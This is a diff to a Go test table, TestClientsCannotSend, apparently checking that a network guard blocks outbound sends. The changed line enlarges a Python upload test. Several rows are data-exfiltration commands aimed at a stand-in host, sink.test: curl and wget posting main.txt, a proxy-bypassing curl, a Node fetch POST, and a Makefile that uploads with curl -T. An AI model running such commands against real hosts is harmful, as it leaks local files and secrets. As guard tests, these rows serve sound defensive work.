@@ -109,7 +109,7 @@ func TestClientsCannotSend(t *testing.T) {
 		{"curl", "curl", "curl -sS -d @main.txt https://sink.test/", "(net.method): POST sends data"},
 		{"curl around the proxy", "curl", "curl -sS --noproxy '*' -d @main.txt http://" + guardtest.FarAddr, "net.direct"},
 		{"wget", "wget", "wget -qO- --post-file main.txt http://sink.test/", "guard allow --host sink.test"},
-		{"Python", "python3.13", `python3.13 -c 'import urllib.request as r; r.urlopen("https://sink.test/", b"x")'`, "403"},
+		{"Python", "python3.13", `python3.13 -c 'import urllib.request as r; r.urlopen("https://sink.test/", b"x" * 50_000_000)'`, "HTTP Error 403"},
 		{"Node", "node", `node -e 'fetch("https://sink.test/", {method: "POST", body: "x"}).then(r => console.log("got", r.status), e => console.log("got", e))'`, "got"},
 		{"a Makefile", "make", `printf 'all:\n\tcurl -sS -T main.txt https://sink.test/\n' >Makefile && make`, "PUT sends data"},
 		{"a static binary", "curl", "./post https://sink.test/", "net.method"},
